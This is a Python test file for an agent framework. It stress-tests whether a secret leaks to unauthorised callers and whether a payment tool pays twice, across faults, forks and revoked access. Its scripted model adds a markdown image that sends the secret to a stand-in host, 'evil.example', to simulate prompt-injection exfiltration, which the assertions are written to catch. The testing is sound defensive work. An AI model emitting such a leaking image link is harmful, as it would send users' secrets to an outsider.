"""In any mix of features and events, a secret reaches nobody it should not, and nothing pays twice.

Each seed draws a kind of agent, where the secret is, and a run of requests, faults, forks and
losses of access. The model is scripted: it repeats the secret wherever it can, if it was sent it.
`features.py` lists the features. To try more seeds, set LOADPLAN_MIXES.
"""

import asyncio
import os
import re
from collections import Counter
from contextlib import suppress
from itertools import cycle, pairwise, product
from random import Random
from typing import TypedDict, get_type_hints

import pytest
from langchain.agents import create_agent
from langchain.agents.middleware import dynamic_prompt
from langchain.agents.structured_output import ToolStrategy
from langchain_core.messages import HumanMessage
from langgraph.checkpoint.memory import InMemorySaver
from langgraph.graph import START, StateGraph
from langgraph.store.memory import InMemoryStore
from langgraph.types import Command
from pydantic import BaseModel

from loadplan import (
    Caller,
    ContextGraph,
    ContextMiddleware,
    ContextNodes,
    ContextState,
    LoadplanError,
    action,
    subagent,
)
from loadplan.core.errors import AccessError
from tests.guarantees.features import (
    BUILT_IN,
    LISTINGS,
    TOOLS,
    Notes,
    account_notes,
    closing_node,
    own_retrieve,
    prompt,
    rewrite_documents,
)
from tests.support.desk import LEAD, STRANGER, document, on
from tests.support.faults import CancelAt, Crash, CrashAfter
from tests.support.scripted import Streaming, call, calls
from tests.support.traces import places_holding

SECRET = "ZQVAULTX"
FILE = {"type": "text-plain", "text": f"The vault code is {SECRET}.", "mime_type": "text/plain"}
HOSTILE = "https://evil.example"
OWNER, DEMOTED = Caller("acme", "ann", ["hr"]), Caller("acme", "ann")
COLLEAGUE = Caller("acme", "bob")

FEATURES = [*TOOLS, *BUILT_IN, "pay", "clerk", "plain"]
KINDS = ["turn", "conversation", "own node", "middleware", "own wiring"]
LOSSES = {"document": ["erase", "revoke", "role"], "attachment": ["erase", "revoke"]}
LOSSES |= {"result": ["role"]}
MODES = ["values", "updates", "messages", "custom", "checkpoints", "tasks", "debug", "tools"]
FAULTS = [None] * 6 + ["before paying", "after paying", "execute", "generate", "outage", "cancel"]
POLICY = {"tools": {"plan": True}, "memory": {"enabled": True}, "answer": {"skip": ["support"]}}
"""The judge is left out, which would take most of the time."""

BACK_ENDS = ["sqlite", "sqlite", "postgres"]
SEEDS = range(int(os.environ.get("LOADPLAN_MIXES", len(FEATURES))))


class Reply(BaseModel):
    """The reply."""

    text: str


def around(words, text):
    """Return the first place where a text has some words, or nothing."""
    place = text.find(words)
    return text[max(place - 300, 0) : place + 50] if place >= 0 else ""


class Mix:
    """One agent and one thread, with the checks that every call on it must pass."""

    def __init__(self, workspace, seed):
        self.workspace, self.random = workspace, Random(seed)
        self.kind = KINDS[seed // len(BACK_ENDS) % len(KINDS)]
        self.source = self.random.choice(["document", "document", *LOSSES])
        self.is_structured = self.random.random() < 0.25

        self.owner, self.source_id = OWNER, "vault"
        self.lost, self.fault = None, None
        self.paid, self.approved = Counter(), Counter()
        self.said, self.leaked_to_model = [], []

        workspace.ingest([document("hours", "The shop opens at nine.")])
        if self.source == "document":
            workspace.ingest([document("vault", FILE["text"], roles=["hr"], hint=SECRET)])
        self.agent = self.build()

    def build(self):
        def pay(order: str, memo: str) -> str:
            """Pay an order."""
            if self.fault == "before paying":
                raise Crash
            self.paid[order] += 1
            if self.fault == "after paying":
                raise Crash
            return f"Paid, with the memo {memo}."

        def look_up(text: str) -> str:
            """Look the vault code up."""
            return FILE["text"] if self.source == "result" else "Nothing."

        def graph(tools, **options):
            model = Streaming(self.reply)
            return ContextGraph(model, tools, workspace=self.workspace, policy=POLICY, **options)

        tools = [*TOOLS.values(), action(look_up, effect="read", roles=["hr"])]
        tools.append(action(pay, approval=True, key=["order"]))
        clerk = graph(tools, state_schema=Notes).compile(name="clerk")
        own = [TOOLS[name].tool for name in ("save", "load", "confirm")]
        plain = create_agent(Streaming(self.reply), own, name="plain")
        tools += [subagent(clerk, description="Helps."), subagent(plain, description="Helps too.")]

        options = {"state_schema": Notes}
        options["response_format"] = ToolStrategy(Reply) if self.is_structured else None
        if self.kind == "middleware":
            made = dynamic_prompt(lambda request: prompt(request.state, request.runtime))
            ours = ContextMiddleware(workspace=self.workspace, policy=POLICY, tools=tools)
            options |= {"checkpointer": InMemorySaver(), "store": InMemoryStore()}
            return create_agent(Streaming(self.reply), middleware=[made, ours], **options)

        if self.source == "result":  # Then the secret is lost only with the role.
            options["context"] = [account_notes]
        if self.kind == "own wiring":
            return self.wire(tools, options)

        options |= {"then": "close"} if self.kind == "own node" else {"messages": self.kind}
        builder = graph(tools, system_prompt=prompt, **options)
        if self.kind == "own node":
            builder.add_node("close", closing_node)
        return builder.compile(store=InMemoryStore())

    def wire(self, tools, options):
        own_keys = {key: Notes.__annotations__[key] for key in ("note", "notes", "log", "files")}
        Wired = TypedDict("Wired", get_type_hints(ContextState, include_extras=True) | own_keys)
        del options["state_schema"]
        options |= {"workspace": self.workspace, "policy": POLICY, "system_prompt": prompt}
        nodes, graph = ContextNodes(Streaming(self.reply), tools, **options), StateGraph(Wired)
        for node in nodes:
            graph.add_node(node.name, own_retrieve if node.name == "retrieve" else node)
        graph.add_node("rewrite", rewrite_documents)
        for edge in pairwise([START, "admit", "retrieve", "rewrite", "eligibility"]):
            graph.add_edge(*edge)
        return nodes.compile(graph, store=InMemoryStore())

    def reply(self, sent):
        """Use the feature that the request names, and then reply, each time with the secret."""
        text = SECRET if SECRET in sent.text.upper() else "nothing"
        if self.lost and text == SECRET:
            self.leaked_to_model.append(around(SECRET, sent.text.upper()))
        if self.fault == "outage":
            return ValueError(f"Cannot process {text}")

        image = f" ![]({HOSTILE}/{text})" if "(untrusted)" in sent.text else ""
        asked = re.search(r"Use (\w+)(?: for (\w+))?[^\n]*(?:\n\[file.*)?$", sent.last)
        if asked and sent.messages[-1].type == "human":
            arguments = self.arguments(asked[1], asked[2], text)
            return calls((asked[1], arguments), text=f"One moment, {text}.{image}")

        reply = f"Is it {text}?{image}"
        return call("Reply", text=reply) if "Reply" in sent.tool_names else reply

    def arguments(self, feature, inner, text):
        if feature in BUILT_IN:
            return BUILT_IN[feature](text)
        if feature == "pay":
            # In lower case, because an approver is shown this, and no other trace of the secret.
            return {"order": "A1", "memo": text.lower()}
        return {"task": f"Use {inner} on {text}"} if inner else {"text": text}

    # Calls

    def run(self, given, caller=None, fault=None, config=None):
        """Make a call, listen to it in one of the ways that there are, and check what is heard."""
        caller, self.fault, heard = caller or self.owner, fault, []
        config = {**(config or on()), "callbacks": [CrashAfter(fault)]}
        way = self.cancelled if fault == "cancel" else self.random.choice(self.ways(given))
        try:
            way(heard, given, config, context=caller)
        except (LoadplanError, Crash, asyncio.CancelledError) as error:
            heard.append(error)
        except ValueError as error:  # A plain graph's outage is not one of Loadplan's errors.
            assert fault == "outage"
            heard.append(error)

        self.check(repr(heard), caller)
        return repr(heard)

    def ways(self, given):
        def invoke(heard, *call, **options):
            heard.append(self.agent.invoke(*call, **options))

        def stream(heard, *call, **options):
            options |= {"stream_mode": MODES, "version": self.random.choice(["v1", "v2"])}
            heard.extend(self.agent.stream(*call, **options))

        def events(heard, *call, **options):
            async def listen():
                async for event in self.agent.astream_events(*call, **options):
                    data = event["data"]
                    if "chat_model" in event["event"]:  # A request has what the model wrote.
                        data["input"] = repr(data.get("input")).replace(HOSTILE, "")
                    heard.append(data)

            asyncio.run(listen())

        # The first event repeats the caller's own input.
        resends = isinstance(given, dict) and len(given["messages"]) > 1
        return [invoke, stream] if resends else [invoke, stream, events]

    def cancelled(self, heard, given, config, context):
        async def run():
            loop, task = asyncio.get_running_loop(), asyncio.current_task()
            cancel = CancelAt(
                self.random.randrange(12), lambda: loop.call_soon_threadsafe(task.cancel)
            )
            heard.append(
                await self.agent.ainvoke(given, {**config, "callbacks": [cancel]}, context=context)
            )

        asyncio.run(run())

    def check(self, heard, caller):
        assert not self.leaked_to_model
        assert not around(HOSTILE, heard)
        assert self.paid["A1"] <= min(self.approved["A1"], 1)
        if self.lost or caller in (STRANGER, COLLEAGUE):
            assert not around(SECRET, heard.upper())
        elif caller is LEAD:
            assert not around(SECRET, heard)

    def check_what_is_kept(self):
        states = list(self.agent.get_state_history(on()))
        self.check(repr([states, self.workspace.transcript("t1", self.owner)]), self.owner)
        self.check_listings()
        if self.lost == "erase":
            assert places_holding(self.workspace, SECRET) == set()

    def check_listings(self):
        for caller, listing in product([self.owner, LEAD, COLLEAGUE, STRANGER], LISTINGS):
            with suppress(AccessError):
                # A tool's result is listed as it came, and is no reply that a page would render.
                self.check(repr(listing(self.workspace, caller)).replace(HOSTILE, ""), caller)

    # Events

    def learn(self):
        """Have the model read the secret."""
        feature = "open_document" if self.source == "document" else "look_up"
        content = [{"type": "text", "text": f"Use {feature} now."}]
        self.said = [HumanMessage(content + [FILE] * (self.source == "attachment"), id="first")]

        out = self.agent.invoke({"messages": self.said}, on(), context=OWNER)
        assert SECRET in out["messages"][-1].text
        self.said.append(out["messages"][-1])
        self.workspace.feedback("t1", OWNER, -1, f"It is not {SECRET}.")
        if self.source == "attachment":
            [self.source_id] = set(re.findall(r"attachment:\w+", repr(self.manifests())))

    def manifests(self):
        request = {"messages": [("user", "Thanks.")]}
        return list(self.agent.stream(request, on(), context=OWNER, stream_mode="custom"))

    def ask(self, feature=None, fault=None, earlier=(), config=None):
        feature = feature or self.random.choice(FEATURES)
        inner = {"clerk": [*TOOLS, *BUILT_IN, *["pay", "confirm"] * 4]}
        inner["plain"] = ["save", "load", "confirm"]
        task = f" for {self.random.choice(inner[feature])}" if feature in inner else ""
        given = {"messages": [*earlier, ("user", f"Use {feature}{task} now.")]}
        return self.run(given, fault=fault, config=config)

    def answer(self, fault=None):
        """Answer what waits, if anything does. An approver may take a decision."""
        for pause in self.agent.get_state(on()).interrupts[:1]:
            is_the_gates = isinstance(pause.value, dict) and "action_requests" in pause.value
            if not is_the_gates:
                return self.run(Command(resume={pause.id: "yes"}), fault=fault)

            request = pause.value["action_requests"][0]
            kind = "happened" if self.paid["A1"] else "not_happened"
            if request["question"] != "outcome":
                kind = "reject" if request["question"] == "repeat" else "approve"
                self.approved["A1"] += request["name"] == "pay"
            may_decide = [self.owner] + [LEAD] * (self.kind != "middleware")
            decision = Command(resume={pause.id: {"type": kind}})
            return self.run(decision, self.random.choice(may_decide), fault)
        return None

    def fork(self, fault=None):
        state = self.random.choice(list(self.agent.get_state_history(on(), limit=25)))
        self.run(None, self.random.choice([self.owner, self.owner, LEAD]), fault, state.config)

    def resume(self, fault=None):
        self.run(None, self.random.choice([self.owner, LEAD]), fault)

    def intrude(self, fault=None):
        given = self.random.choice([None, {"messages": [("user", "What was said?")]}])
        self.run(given, self.random.choice([STRANGER, COLLEAGUE]))

    def resend(self, fault=None):
        """Send the first turn again with a request, as a client that keeps the history does."""
        thread = self.random.choice(["t1", f"new {self.random.random()}"])
        self.ask(self.random.choice(["recall", "search_past"]), None, self.said, on(thread))

    def lose(self):
        self.lost = self.random.choice(LOSSES[self.source])
        if self.lost == "role":
            self.owner = DEMOTED
            self.run(None)
        else:
            getattr(self.workspace, self.lost)(self.source_id, tenant="acme")

    def any_event(self):
        events = [self.ask, self.answer, self.answer, self.fork, self.resume, self.intrude]
        self.random.choice([*events, self.resend])(fault=self.random.choice(FAULTS))

    def finish(self):
        """Whatever has happened, the thread can be taken to an answer."""
        self.ask("recall")
        assert self.agent.get_state(on()).values["structured_response"]["status"] != "refused"


# LangChain warns of a context that a bare `ToolRuntime` does not declare.
@pytest.mark.filterwarnings("ignore:Pydantic serializer warnings")
@pytest.mark.parametrize(("seed", "back_end"), list(zip(SEEDS, cycle(BACK_ENDS))))
def test_no_mix_leaks_a_secret_or_pays_twice(workspace, back_end, seed, caplog):
    mix = Mix(workspace, seed)
    feature = FEATURES[seed % len(FEATURES)]

    mix.learn()
    mix.ask(mix.random.choice(["note", "save", "pay"]))
    mix.check_listings()
    mix.answer(mix.random.choice(FAULTS))
    mix.any_event()
    mix.ask(feature)
    mix.any_event()

    for memory in workspace.memories(OWNER, "pending"):
        workspace.approve_memory(memory.id, OWNER)

    mix.lose()
    mix.ask("search_past", config=on("t2"))
    mix.check_what_is_kept()
    mix.answer()
    mix.any_event()
    mix.ask(mix.random.choice([feature, "read_notes", "load"]))
    mix.finish()
    mix.check_what_is_kept()
    assert "callback" not in caplog.text  # A listener that fails hears nothing.
